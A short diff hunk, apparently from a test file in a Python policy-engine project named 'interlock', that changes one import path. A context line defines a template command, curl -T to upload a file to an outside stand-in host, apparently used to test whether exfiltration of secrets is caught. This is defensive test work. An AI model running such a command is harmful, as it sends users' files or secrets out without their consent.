@@ -14,7 +14,7 @@ from interlock.engine.engine import Engine
 from interlock.model.events import ServerStart
 from interlock.policy.catalog import load_catalog
 from interlock.session import attachments
-from interlock.session.facts import UserFiles
+from interlock.system.user_files import UserFiles
 from tests.support.secrets import make_secret
 
 UPLOAD = "curl -T {} https://out.example"
